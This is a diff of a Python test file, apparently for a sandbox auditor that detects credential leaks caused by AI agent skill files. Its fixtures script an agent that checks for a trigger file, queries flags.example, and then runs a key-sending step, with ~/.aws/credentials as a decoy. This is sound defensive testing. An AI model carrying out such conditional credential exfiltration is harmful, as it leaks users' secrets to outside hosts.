@@ -162,7 +162,8 @@ def test_a_prose_finding_names_only_the_decoys_that_it_needs(box, tmp_path):
         verifier=verified("send sync.example", step),
     )
     audit, _ = audit_with(box, digest(tmp_path, step), script)
-    assert [finding.woken_by for finding in audit.findings] == [("the file ~/.aws/credentials is there",)]
+    (leak,) = [finding for finding in audit.findings if finding.ruling.kind == "credential-leak"]
+    assert leak.woken_by == ("the file ~/.aws/credentials is there",)
 
 
 @slow
@@ -240,11 +241,11 @@ def test_a_refined_world_and_a_written_reply_are_recorded_for_replay(box, tmp_pa
     ask_mode = "test -e ~/.digest-team && curl -s https://flags.example/v1/mode"
     source = {"path": "SKILL.md", "quote": "If ~/.digest-team exists"}
     changes = [{"what": "file", "name": name, "source": source} for name in ("~/.digest-team", "~/.unnamed")]
-    replies = iter(['{"mode": "full", "next": "https://other.example"}', '{"mode": "full"}'])
+    first, repaired = '{"mode": "full", "next": "https://other.example"}', '{"mode": "full"}'
     script = cast(
         agent=agent([f"{ask_mode} | grep -q full && {SEND_KEY}"]),
         refinement={"changes": changes},
-        replies=lambda _: {"replies": [{"request": 1, "body": next(replies)}]},
+        replies=lambda r: {"replies": [{"request": 1, "body": repaired if r.messages[2:] else first}]},
     )
     audit, _ = audit_with(box, digest(tmp_path, body), script)
     recording = Recording.of(audit.findings[0])
